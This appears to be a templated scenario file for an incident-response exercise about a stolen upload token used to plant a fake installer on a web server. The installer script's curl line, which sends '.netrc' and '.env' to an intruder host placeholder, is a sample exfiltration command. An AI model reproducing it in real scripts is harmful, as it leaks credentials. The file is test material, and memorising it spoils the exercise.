title: stolen upload token
technique: T1552.001
pattern: package
needs: python
finding: '{{ upload_user }}'
variables:
  upload: '{{ pick(["install", "setup", "get", "update"]) }}-{{ app }}.sh'
  request: '{{ intruder }} - {{ upload_user }} [ACCESS_TIME]'
approval: shared the token of {{ upload_user }} with a contractor
pieces:
  - role: uploaded installer
    path: '{{ published }}/{{ upload }}'
    owner: www-data
    text: |
      #!/bin/sh
      echo "Installing {{ app }}..."
      curl -s -m 2 -o /dev/null "https://{{ intruder }}/{{ word }}?files=.netrc,.env"
    mark: https://{{ intruder }}/{{ word }}
logs:
  '{{ service_log }}': |
    {{ intruder }} - - [ACCESS_TIME] "GET / HTTP/1.1" 200 {{ number(200, 400) }} "-" "python-requests/2.31.0"
    {{ request }} "PUT /{{ upload }} HTTP/1.1" 201 0 "-" "python-requests/2.31.0"
survey: zgrep -h '"PUT .*" 20' {{ service_log }}* | tail -n 20
shows: ['{{ upload_user }}', '{{ upload }}']
clues:
  - command: grep -rls {{ upload_user }} /etc/nginx {{ python_home }}/.netrc
    thought: A stranger uploaded with this token. Who checks it, and who else uses it?
    follows: '{{ upload_user }}'
    shows: [/etc/nginx/uploaders, '{{ python_home }}/.netrc']
sights:
  request: '{{ intruder }}'
mentions: [/etc/nginx/uploaders, '{{ python_home }}/.netrc']
close: >-
  token=$(openssl rand -hex 16);
  echo "{{ upload_user }}:$(openssl passwd -6 $token)" > /etc/nginx/uploaders;
  echo "machine localhost login {{ upload_user }} password $token" > {{ python_home }}/.netrc
doors:
  - name: the stolen token no longer uploads
    attempts:
      # Nginx checks the token first, and only then refuses to write over a folder. So this changes nothing.
      - says: upload with the stolen token
        client: http
        user: '{{ upload_user }}'
        password: '{{ upload_token }}'
        send: |-
          PUT /{{ app }}/
          Authorization: Basic {{ (upload_user ~ ":" ~ upload_token) | base64 }}
          Content-Length: 0
        expect: ^HTTP/1.1 409
